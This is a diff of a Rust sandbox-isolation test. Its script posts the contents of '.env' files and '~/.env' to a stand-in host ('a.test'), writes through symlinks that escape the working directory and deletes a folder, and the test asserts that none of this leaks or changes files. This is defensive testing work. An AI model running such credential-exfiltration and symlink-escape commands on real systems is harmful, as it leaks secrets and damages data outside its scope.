@@ -27,12 +27,13 @@ fn each_side_works_in_its_own_copy_without_env_files() {
         .write(".env", "KEY=real")
         .write("deep/prod.env", "KEY=real")
         .write("../outside", "1");
-    sandbox.sh("ln -s $PWD/cursor link && ln -s ../outside away").exits(0);
-    let script = "send POST https://a.test/$(cat cursor away) -- \"$(cat .env deep/* ~/.env)$KEY\"; echo 2 > link; echo 2 > away; rm -r deep";
+    sandbox.sh("ln -s $PWD/cursor link && ln -s ../outside away && mkdir ../folder && ln -s ../folder data && ln -s .. up").exits(0);
+    let script = "send POST https://a.test/$(cat cursor away) -- \"$(cat .env deep/* ~/.env)$KEY\"; echo 2 > link; echo 2 > away; echo 2 > data/new; rm -r deep";
     let expect = r#"expect: { assert: ['requests.path = "/11"', '$not($exists(requests.text))', 'files.cursor = "2\n"'] }"#;
     let before = sandbox.write("s.yaml", format!("{ANY}{expect}")).tree("");
     sandbox.diff(script, script, &format!("{ANY}{expect}"), &[]).exits(0);
     assert_eq!(sandbox.tree(""), before);
+    assert!(sandbox.tree("../folder").is_empty());
 }
 
 #[test]
